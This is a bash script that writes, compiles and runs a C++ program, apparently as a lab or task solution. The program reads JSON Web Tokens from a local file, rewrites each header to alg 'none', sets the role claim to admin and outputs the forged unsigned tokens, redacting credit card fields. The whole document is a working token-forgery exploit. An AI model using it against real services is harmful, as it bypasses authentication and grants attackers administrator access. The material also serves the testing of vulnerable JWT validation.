#!/bin/bash
set -e
cd /home/user
cat > jwt_exploit.cpp <<'E'
#include <cstdio>
#include <fstream>
#include <iostream>
#include <regex>
#include <string>
using std::string;
static const string A = "ABCDEFGHIJKLMNOPQRSTUVWXYZabcdefghijklmnopqrstuvwxyz0123456789-_";
string dec(const string& s) {
    string o; unsigned v = 0; int b = 0;
    for (char c : s) {
        size_t p = A.find(c);
        if (p == string::npos) break;
        v = v << 6 | p; b += 6;
        if (b >= 8) { b -= 8; o += char(v >> b); }
    }
    return o;
}
string enc(const string& s) {
    string o; unsigned v = 0; int b = 0;
    for (unsigned char c : s) {
        v = v << 8 | c; b += 8;
        while (b >= 6) { b -= 6; o += A[v >> b & 63]; }
    }
    if (b) o += A[v << (6 - b) & 63];
    return o;
}
std::regex field(const string& k) { return std::regex("(\"" + k + R"re("\s*:\s*)"((?:[^"\\]|\\.)*)")re"); }
string setField(const string& j, const string& k, const string& v) { return std::regex_replace(j, field(k), "$1\"" + v + "\""); }
string esc(const string& s) {
    string o;
    for (unsigned char c : s) {
        if (c == '"' || c == '\\') { o += '\\'; o += c; }
        else if (c < 32) { char b[8]; snprintf(b, sizeof b, "\\u%04x", c); o += b; }
        else o += c;
    }
    return o;
}
int main() {
    std::ifstream in("/home/user/tokens.txt");
    if (!in) { std::cerr << "cannot read tokens\n"; return 1; }
    std::ofstream out("/home/user/pwned_tokens.json");
    out << "[";
    string line; bool first = true;
    while (getline(in, line)) {
        size_t a = line.find('.'), b = line.rfind('.');
        if (a == b) continue;
        string header = dec(line.substr(0, a)), payload = dec(line.substr(a + 1, b - a - 1));
        if (header.find("\"alg\"") == string::npos) std::cerr << "warning: header has no alg\n";
        std::smatch m;
        string user = std::regex_search(payload, m, field("username")) ? m[2].str() : "";
        out << (first ? "\n" : ",\n") << "  {\n    \"username\": \"" << user << "\",\n    \"forged_token\": \""
            << enc("{\"alg\":\"none\"}") << '.' << enc(setField(payload, "role", "admin"))
            << ".\",\n    \"redacted_original_payload\": \"" << esc(setField(payload, "credit_card", "REDACTED")) << "\"\n  }";
        first = false;
    }
    out << "\n]\n";
}
E
g++ -std=c++17 /home/user/jwt_exploit.cpp -o /home/user/jwt_exploit
./jwt_exploit; python3 -m json.tool pwned_tokens.json
